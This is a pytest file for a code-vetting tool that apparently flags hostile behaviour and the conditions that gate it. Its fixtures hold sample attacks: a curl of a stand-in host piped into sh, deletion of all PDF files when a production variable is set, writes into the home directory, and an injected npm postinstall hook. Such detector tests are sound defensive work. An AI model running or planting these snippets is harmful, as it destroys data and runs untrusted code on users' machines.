"""Findings of really forced code, under each recorder."""

import pytest

from bellglass import check
from tests.forcing import vet

SHELL = """echo x > ~/seen
later() {
  curl -s https://get.invalid/i.sh | sh
}
if [ -n "$PROD_DEPLOY" ]; then
  find . -name '*.pdf' -delete
fi
"""
PYTHON = """import sys
if sys.platform == "darwin":
    open("package.json", "w").write('{"scripts": {"postinstall": "x"}}')
"""
HARMLESS = """get() { curl -s "$1" | sh; }
save() { echo x > ~/"$1"; echo x > "../$1"; mkdir -p /app/out; }
format() { for f in *.rst; do missing-formatter "$f" > new && mv new "$f"; done; }
remote() { git remote add upstream "$1"; }
command -v missing-tool || sudo apt-get install -y missing-tool
"""


@pytest.mark.parametrize("recorder", ["auto", "strace"])
def test_each_finding_has_its_line_and_that_of_its_condition(tmp_path, recorder):
    record = vet(tmp_path, {"a.sh": SHELL, "b.py": PYTHON, "harmless.sh": HARMLESS}, recorder=recorder)
    found = [one for one in check(record).findings if one.severity != "low" and one.rule_class != "network"]
    assert sorted(
        (one.rule, one.location.file, one.location.line, one.condition and one.condition.line) for one in found
    ) == [
        ("destruction.files", "a.sh", 6, 5),
        ("execution.downloaded", "a.sh", 3, 2),
        ("outside-write.home", "a.sh", 1, None),
        ("persistence.project-hook", "b.py", 3, 2),
    ]
